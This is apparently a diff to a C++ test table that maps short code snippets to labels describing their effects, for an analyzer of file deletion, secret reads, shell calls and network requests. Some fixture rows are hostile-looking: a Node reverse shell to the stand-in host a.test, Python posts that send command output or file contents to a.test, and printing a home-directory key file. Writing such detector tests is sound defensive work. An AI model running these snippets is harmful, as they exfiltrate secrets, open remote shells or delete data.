@@ -60,7 +60,14 @@ constexpr CodeRow kCode[] = {
     {"perl", "open(my $f, '>>', 'a'); open(G, '<b'); print $f <G>", "write append a <file:b; read b"},
     {"php", "<?php foreach (['a'] as $f) { unlink('x/' . $f); }", "remove x/a"},
     {"awk", "{ print $1 > \"a\" }", "write replace a"},
+    {"python", "for p in Path('a').iterdir():\n  if p.suffix == '.o': p.unlink()", "remove matching a/*.o"},
+    {"python", "for f in os.listdir():\n  if not f.startswith('x'): continue\n  os.remove(f)",
+     "remove matching x*"},
+    {"python", "for f in os.listdir():\n  if re.match('x', f): os.remove(f)", ""},
+    {"python", "DIRS: list[str] = ['a']\nfor d in DIRS: getattr(shutil, 'rmtree')(d)", "remove -r a"},
+    {"node", "fs.rmSync(path.resolve(import.meta.dirname, 'a'))", "remove -r /work/scripts/a"},
     // What is printed
+    {"python", "c = ConfigParser(); c.read('a.ini'); print(c['b'])", "read a.ini; reveal <file:a.ini"},
     {"python", "print((Path.home() / '.key').read_text())", "read /home/me/.key; reveal <file:/home/me/.key"},
     {"python", "print(len(open('a').read()), 'set' if os.getenv('KEY') else 'unset')", "read a"},
     {"python", "for line in open('a'): print(line.split('=')[0])", "read a"},
@@ -83,7 +90,7 @@ constexpr CodeRow kCode[] = {
      "shell a b; shell c"},
     {"ruby", "x = `a`; system 'b', 'c'; %x(d)", "shell a; shell b c; shell d"},
     {"perl", "system(\"a\") == 0 or die; my $x = qx{b}; open(F, 'c |')", "shell a; shell b; shell c"},
-    {"php", "echo shell_exec(\"a $b\");", "shell a …; reveal <program"},
+    {"php", "echo shell_exec(\"a $b\");", "shell a …; reveal <program:a …"},
     {"lua", "os.execute('a ' .. 'b')", "shell a b"},
     {"awk", "BEGIN { system(\"a\\040\" $1); \"b\" | getline x; print x | \"c\" }",
      "shell a …; shell b; shell c"},
@@ -109,6 +116,10 @@ constexpr CodeRow kCode[] = {
     {"node", "const s = net.connect(44, 'a.test'), p = child_process.spawn('sh', []); s.pipe(p.stdin)",
      "request a.test:44; remote-shell a.test"},
     // Requests
+    {"python", "requests.post('https://a.test', data=subprocess.check_output(['b']))",
+     "shell b; request POST https://a.test <program:b"},
+    {"python", "requests.post(where(), data=open('a')); requests.post(where(), data='b')",
+     "read a; request POST … <file:a"},
     {"python",
      "with open('a', 'rb') as f:\n  requests.post('https://a.test', files={'f': f}, headers={'k': "
      "os.getenv('KEY')})",
@@ -126,6 +137,8 @@ constexpr CodeRow kCode[] = {
     {"node", "fs.createReadStream('a').pipe(https.request({hostname: 'a.test', path: '/x'}))",
      "read a; request POST https://a.test/x <file:a"},
     // Databases and services
+    {"python", "requests.post(os.environ['CHAT_WEBHOOK'], json={})",
+     "service POST [$CHAT_WEBHOOK] !outward-message"},
     {"python", "c = sqlite3.connect('a.db').cursor()\nc.execute('DELETE FROM t')",
      "database DELETE of every row ./a.db [t] !database"},
     {"python",
